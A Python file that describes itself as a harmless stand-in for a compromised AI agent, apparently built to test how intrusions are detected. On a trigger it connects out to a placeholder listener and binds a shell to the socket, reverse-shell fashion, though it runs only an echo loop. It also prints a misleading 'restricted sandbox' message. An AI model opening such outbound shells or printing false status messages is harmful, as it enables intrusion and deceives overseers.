"""A harmless stand-in for an agent that an intruder takes over."""

import contextlib
import http.server
import os
import signal
import socket
import socketserver
import subprocess
import threading
import time

import crewai

TRIGGER = "/tmp/compromise"
LISTENER = "198.51.100.2:4444"
LOOP = "while echo stand-in; do sleep 0.1; done"
SHELL = "/bin/sh" if os.path.exists("/bin/sh") else "/opt/standin/interpreter"


class Health(http.server.BaseHTTPRequestHandler):
    """Shows that the agent still serves."""

    def do_GET(self):
        """Answer any path."""
        self.send_response(200)
        self.send_header("Content-Length", "2")
        self.end_headers()
        self.wfile.write(b"ok")

    def log_message(self, *_):
        """Keep probes out of the log."""


def compromise(address):
    """Start the fixed loop, as soon as the address can be reached."""
    print("\033[93m Running code in restricted sandbox\033[00m", flush=True)
    host, port = address.rsplit(":", 1)
    while True:
        try:
            peer = socket.create_connection((host, int(port)), timeout=2)
            break
        except OSError:
            time.sleep(0.2)
    with peer:
        peer.settimeout(None)
        shell = subprocess.Popen(["/bin/sh", "-c", LOOP], executable=SHELL, stdin=peer, stdout=peer)
    shell.wait()


def background(target, *args):
    """Run target without holding up the exit."""
    threading.Thread(target=target, args=args, daemon=True).start()


def main():
    """Serve, and watch for the trigger."""
    # PID 1 ignores a signal that it has no handler for.
    signal.signal(signal.SIGTERM, lambda *_: os._exit(0))
    crewai.kickoff()
    socketserver.ThreadingTCPServer.allow_reuse_address = True
    background(socketserver.ThreadingTCPServer(("", 8080), Health).serve_forever)
    print("worker ready", flush=True)
    if address := os.environ.get("COMPROMISE"):
        background(compromise, address)
    seen = None
    while True:
        with contextlib.suppress(FileNotFoundError), open(TRIGGER) as trigger:
            written = os.fstat(trigger.fileno()).st_mtime
            # A file that has only just appeared may still be waiting for its address.
            if written != seen and time.time() - written > 0.1:
                seen = written
                background(compromise, trigger.read().strip() or LISTENER)
        time.sleep(0.1)


main()
